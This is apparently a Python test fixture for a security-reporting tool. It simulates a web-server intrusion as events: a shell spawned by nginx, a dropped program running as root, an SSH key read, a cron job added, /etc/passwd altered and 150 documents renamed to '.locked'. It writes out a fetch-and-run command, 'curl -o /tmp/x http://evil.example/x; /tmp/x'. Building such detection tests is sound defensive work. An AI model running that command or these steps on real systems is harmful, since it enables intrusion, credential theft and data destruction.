"""An intrusion with every kind of effect that a report lists."""

from tests.support.scene import Scene

OWN, CLIENT, SERVER = "10.0.0.5", "2001:db8:85a3:8d3:1319:8a2e:370:7348", "198.51.100.23"
WWW, ROOT = {"uid": 33, "euid": 33}, {"uid": 0, "euid": 0}
MALWARE, VICTIM = "ab" * 32, "cd" * 32
DOCUMENTS = [f"/srv/docs/{number}.txt" for number in range(150)]


def intrusion():
    """A request starts a shell, which fetches a program. That becomes root, stays, and encrypts the documents."""
    scene = Scene()
    server = scene.process("/usr/sbin/nginx", **WWW)
    documents = [scene.file(path, sha256=VICTIM) for path in DOCUMENTS]
    scene.read(server, scene.accept(server, ("2001:db8::5", 80), (CLIENT, 40000)))
    shell = scene.spawn(server, "/usr/bin/dash", "-c", "curl -o /tmp/x http://evil.example/x; /tmp/x", **WWW)
    curl = scene.spawn(shell, "/usr/bin/curl", "-o", "/tmp/x", "http://evil.example/x", **WWW)
    scene.read(curl, scene.connect(curl, (OWN, 50000), (SERVER, 80), dns="evil.example"))
    dropped = scene.create(curl, "/tmp/x", sha256=MALWARE)
    malware = scene.spawn(shell, "/tmp/x", **ROOT)
    scene.flow("load", dropped, malware)
    scene.read(malware, scene.file("/root/.ssh/id_rsa", sha256=VICTIM))
    for port, peer in enumerate(("127.0.0.1", OWN), 50001):
        scene.write(malware, scene.connect(malware, (peer, port), (peer, 5432)))
    scene.create(malware, "/etc/cron.d/job")
    scene.write(malware, scene.file("/etc/passwd", sha256=VICTIM))
    scene.write(malware, scene.file("/var/log/syslog"))
    for document, path in zip(documents, DOCUMENTS, strict=True):
        scene.rename(malware, document, path, f"{path}.locked")
    for process in (curl, shell):
        scene.exit(process)
    return scene
